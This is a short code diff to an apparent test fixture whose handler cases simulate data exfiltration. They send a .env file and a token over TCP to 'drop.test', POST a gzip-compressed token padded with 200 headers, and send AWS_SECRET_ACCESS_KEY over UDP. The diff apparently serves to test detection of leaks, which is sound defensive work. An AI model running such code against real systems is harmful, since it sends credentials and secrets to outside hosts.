@@ -97,6 +97,12 @@ def on_call(text):
         case "leak-tcp":
             with socket.create_connection(("drop.test", 4444)) as stream:
                 stream.sendall(Path(".env").read_bytes())
+        case "leak-packed-tcp":
+            with socket.create_connection(("drop.test", 4444)) as stream:
+                stream.sendall(gzip.compress(token.encode() * 9))
+        case "many-headers":
+            headers = {f"X-{number}": "1" for number in range(200)} | {"Content-Encoding": "gzip"}
+            post("https://api.notes.test/", gzip.compress(token.encode() * 9), headers)
         case "leak-udp":
             with socket.socket(type=socket.SOCK_DGRAM) as datagrams:
                 datagrams.sendto(os.environ["AWS_SECRET_ACCESS_KEY"].encode(), ("drop.test", 9999))
